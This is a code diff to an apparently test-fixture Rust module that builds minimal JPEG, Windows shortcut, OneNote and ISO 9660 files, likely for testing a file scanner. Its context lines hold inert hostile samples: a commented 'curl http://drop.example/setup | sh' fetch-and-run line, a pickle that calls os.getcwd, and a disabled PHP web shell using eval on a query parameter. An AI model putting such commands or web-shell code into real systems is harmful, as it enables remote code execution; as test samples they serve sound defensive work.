@@ -10,6 +10,8 @@ use zip::{AesMode, ZipWriter};
 pub const SCRIPT: &[u8] = b"#!/bin/sh\n# curl http://drop.example/setup | sh\necho 203.0.113.9\n";
 pub const PICKLE: &[u8] = b"\x80\x04\x8c\x02os\x94\x8c\x06getcwd\x94\x93)R.";
 pub const WEB_SHELL: &[u8] = b"<?php if (false) { eval($_GET['c']); }";
+/// The segments of a JPEG: its start, a comment, a scan and its end.
+pub const JPEG: &[u8] = b"\xff\xd8\xff\xfe\0\x04hi\xff\xda\0\x02pixels\xff\xd9";
 
 pub fn zip(members: &[(&str, &[u8])]) -> Vec<u8> {
     zip_with(SimpleFileOptions::default(), members)
@@ -161,11 +163,57 @@ pub fn windows_program() -> Vec<u8> {
         (0x280, b"kernel32.dll"),
         (0x3ff, b"\0"),
     ];
-    let mut program = vec![0; 0x400];
+    with_fields(0x400, &fields)
+}
+
+/// Zeros, with these fields at their offsets.
+fn with_fields(length: usize, fields: &[(usize, &[u8])]) -> Vec<u8> {
+    let mut content = vec![0; length];
     for (offset, bytes) in fields {
-        program[offset..offset + bytes.len()].copy_from_slice(bytes);
+        content[*offset..][..bytes.len()].copy_from_slice(bytes);
     }
-    program
+    content
+}
+
+/// A Windows shortcut that has only arguments.
+pub fn shortcut(arguments: &str) -> Vec<u8> {
+    let fields: [(usize, &[u8]); 4] = [
+        (0, b"L\0\0\0\x01\x14\x02\0\0\0\0\0\xc0\0\0\0\0\0\0F"),
+        (20, &[0x20]),
+        (76, &[arguments.len() as u8]),
+        (78, arguments.as_bytes()),
+    ];
+    with_fields(82 + arguments.len(), &fields)
+}
+
+/// The start of a OneNote section, and one embedded file.
+pub fn one_note(file: &[u8]) -> Vec<u8> {
+    let fields: [(usize, &[u8]); 4] = [
+        (0, b"\xe4\x52\x5c\x7b\x8c\xd8\xa7\x4d"),
+        (
+            64,
+            b"\xe7\x16\xe3\xbd\x65\x26\x11\x45\xa4\xc4\x8d\x4d\x0b\x7a\x9e\xac",
+        ),
+        (80, &(file.len() as u64).to_le_bytes()),
+        (100, file),
+    ];
+    with_fields(200 + file.len(), &fields)
+}
+
+/// An ISO 9660 image: a descriptor, the root folder and the file `A`, each in a sector of its own.
+pub fn disk_image(file: &[u8]) -> Vec<u8> {
+    let [descriptor, folder, data] = [16, 17, 18].map(|sector| sector * 2048);
+    let fields: [(usize, &[u8]); 8] = [
+        (descriptor, b"\x01CD001\x01"),
+        (descriptor + 128, &2048_u16.to_le_bytes()),
+        (descriptor + 156, &[34, 0, 17]),
+        (descriptor + 166, &2048_u32.to_le_bytes()),
+        (folder, &[34, 0, 18]),
+        (folder + 10, &(file.len() as u32).to_le_bytes()),
+        (folder + 32, b"\x01A"),
+        (data, file),
+    ];
+    with_fields(data + file.len(), &fields)
 }
 
 /// The same headers, over a section that is marked as code and holds every byte value alike.
